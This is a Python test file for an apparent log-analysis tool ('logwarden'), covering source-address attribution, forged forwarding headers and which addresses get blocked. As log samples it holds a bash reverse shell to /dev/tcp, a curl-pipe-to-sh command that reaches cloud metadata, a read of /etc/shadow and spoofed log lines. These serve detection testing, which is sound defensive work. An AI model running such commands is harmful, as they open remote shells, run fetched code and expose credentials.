"""A client does not choose its address, and only an attacker's is offered for blocking."""

import json

import pytest

from tests.detect.test_other_tools import ecs, eve
from tests.logs import ATTACKER, INJECTION, at, guesses, request, ssh, sudo, syslog
from tests.rig import shipped

FORGED = "8.8.8.8"
NGINX = "2026/03/02 10:00:00 [error] 31#31: *1 open() "
PEER = "client: {}, server: shop"


@pytest.mark.parametrize(
    "record",
    [
        request(address=f"{FORGED}, {ATTACKER}"),
        request(address=f"{FORGED},{ATTACKER}"),
        request(address=f"{FORGED}, {ATTACKER}:4711, 10.0.0.1, 127.0.0.1"),
        request(address=f'shop:443 "{FORGED}, {ATTACKER}" 10.0.0.1'),
        request(address=f"x - y, {ATTACKER}"),
        request().replace("- -", f"- x, {FORGED} - -"),
        *(
            request(address=f"{prefix}{ATTACKER}")
            for prefix in ("::ffff:0:", "::FFFF:", "64:ff9b::")
        ),
        {
            "url.original": "/",
            "source.ip": FORGED,
            "nginx.access.remote_ip_list": [FORGED, ATTACKER],
        },
        {"event.original": request(address=f"{FORGED}, {ATTACKER}"), "source.ip": FORGED},
        ssh(user=f"x from {FORGED} port 1 ssh2: RSA"),
        syslog("sshd[7]", f"Connection closed by invalid user x {FORGED} port 2 {ATTACKER} port 4"),
        syslog("sshd[7]", f"Failed publickey for a from {ATTACKER} port 4 ssh2: ID from {FORGED}"),
        *(
            syslog("app[7]", f"pam_unix({service}:auth): authentication failure; ruser={rest}")
            for service, rest in [
                ("ftp", f"x rhost={FORGED} rhost={ATTACKER}"),
                ("sshd", f" rhost={ATTACKER}  user=x rhost={FORGED}"),
            ]
        ),
        f'{NGINX}"/x, {PEER.format(FORGED)}" failed, {PEER.format(ATTACKER)}, '
        f'request: "GET /x,%20client:%20{FORGED},%20server:%20shop HTTP/1.1"',
        f'{NGINX}"/x" failed, {PEER.format(ATTACKER)}, referrer: "a, {PEER.format(FORGED)}"',
    ],
)
def test_the_source_is_the_address_that_our_own_software_wrote(scan, record):
    assert scan([record]).verdicts[0]["fields"]["source.ip"] == ATTACKER


def test_text_that_imitates_a_firewall_names_no_source(scan):
    line = syslog("sshd[7]", f"Bad version 'DROP IN=eth0 SRC={FORGED} DST=10.0.0.1 DPT=22 '")

    assert "source.ip" not in scan([line]).verdicts[0]["fields"]


@pytest.mark.parametrize(
    ("chain", "client"),
    [("192.0.2.{}, 203.0.113.9", ATTACKER), ("10.9.9.{}, 10.0.0.50", "10.0.0.50")],
)
def test_a_rotating_forwarded_address_hides_no_guessing(scan, chain, client):
    lines = (request("/", n, 401, chain.format(n)).replace("- -", "- ana") for n in range(40))

    assert [alert["source"]["ip"] for alert in scan(lines).alerts] == [client]


@pytest.mark.parametrize(
    ("chain", "client"),
    [
        (f"{ATTACKER}, 198.51.100.7, 10.0.0.1", ATTACKER),
        (f"{FORGED}, 10.0.0.50, 10.0.0.1", "10.0.0.50"),
    ],
)
def test_named_proxies_are_believed_and_no_others(scan, monkeypatch, chain, client):
    monkeypatch.setenv("LOGWARDEN_TRUSTED_PROXIES", '["198.51.100.0/24", "10.0.0.1"]')

    assert scan([request(address=chain)]).verdicts[0]["fields"]["source.ip"] == client


@pytest.mark.parametrize(
    "record",
    [
        request(INJECTION, address="10.0.0.1") + f' "{FORGED}, {ATTACKER}"',
        {"remote_addr": "10.0.0.1", "http_x_forwarded_for": ATTACKER, "request_uri": INJECTION},
    ],
)
def test_a_header_beside_the_address_is_believed_only_from_a_named_proxy(scan, monkeypatch, record):
    indicators, actions, victims = only_incident(scan([record]))
    assert (indicators, victims) == ([], []) and "trusted_proxies" in actions

    monkeypatch.setenv("LOGWARDEN_TRUSTED_PROXIES", '["10.0.0.1"]')

    assert only_incident(scan([record]))[0] == [ATTACKER]


def test_a_reverse_shells_address_is_blocked(scan):
    assert only_incident(scan([sudo(f"bash -i >& /dev/tcp/{ATTACKER}/4444 0>&1")]))[0] == [ATTACKER]


def test_an_account_that_another_tool_reports_is_the_victim(scan):
    alert = ecs("acme.identity", 73, user={"name": "dina"}, source={"ip": ATTACKER})

    indicators, actions, victims = only_incident(scan([alert]))

    assert (indicators, victims) == (
        [ATTACKER],
        ["dina"],
    ) and "sessions and keys of dina" in actions


def test_spellings_of_one_address_are_counted_together(scan):
    spellings = ["fe80::9%eth0", "FE80::9", "fe80:0:0:0:0:0:0:9", "fe80::0009", "fe80::9%2"]

    (alert,) = scan(ssh(seconds=n, address=it) for n, it in enumerate(spellings)).alerts

    assert alert["source"]["ip"] == "fe80::9"


def only_incident(result):
    (incident,) = result.incidents
    ours = incident["logwarden"]
    return (
        [each["value"] for each in ours["indicators"]],
        " ".join(ours["actions"]),
        ours["victims"],
    )


def test_a_beacons_destination_is_blocked_and_its_source_is_the_victim(scan, cli):
    result = scan([eve(src_ip="10.0.0.23", dest_ip="198.51.100.99", dest_port=443)])

    indicators, actions, victims = only_incident(result)

    assert (indicators, victims) == (["198.51.100.99"], ["10.0.0.23"])
    assert "Block 198.51.100.99" in actions and "your machine at 10.0.0.23" in actions
    objects = json.loads(cli("report", "--scan", result.folder, "--format", "stix").stdout)[
        "objects"
    ]
    assert [each["name"] for each in objects if each["type"] == "indicator"] == ["198.51.100.99"]


@pytest.mark.parametrize(
    "events",
    [
        guesses(9, address="192.168.1.9"),
        guesses(9, address="192.0.2.5"),
        [eve(src_ip="10.0.0.23", dest_ip="9.9.9.9", dest_port=53)],
        [eve("ET SCAN Outbound", src_ip="10.0.0.23", dest_ip="198.51.100.99")],
        [eve(src_ip="10.0.0.23", dest_ip="192.0.2.5")],
        [sudo("curl http://169.254.169.254/a http://wiki.corp/a http://10.0.0.5/a | sh")],
        [
            shipped(
                sudo("cat /etc/shadow http://up.shop.example/a"),
                host={"name": "web01.shop.example"},
            )
        ],
    ],
)
def test_what_is_the_sites_own_or_a_bystanders_is_never_blocked(scan, monkeypatch, events):
    monkeypatch.setenv("LOGWARDEN_OWN_NETWORKS", '["192.0.2.0/24"]')

    indicators, actions, _ = only_incident(scan(events))

    assert indicators == [] and "Block" not in actions


def test_a_cloud_account_is_not_treated_as_a_host(scan):
    record = {"eventTime": at(0).isoformat(), "sourceIPAddress": ATTACKER, "host.name": "collector"}
    record |= {"eventSource": "cloudtrail.amazonaws.com", "eventName": "StopLogging"}

    _, actions, victims = only_incident(scan([record | {"userIdentity": {"userName": "ana"}}]))

    assert "Revoke the sessions and keys of ana" in actions
    assert "collector" not in actions and victims == ["ana"]
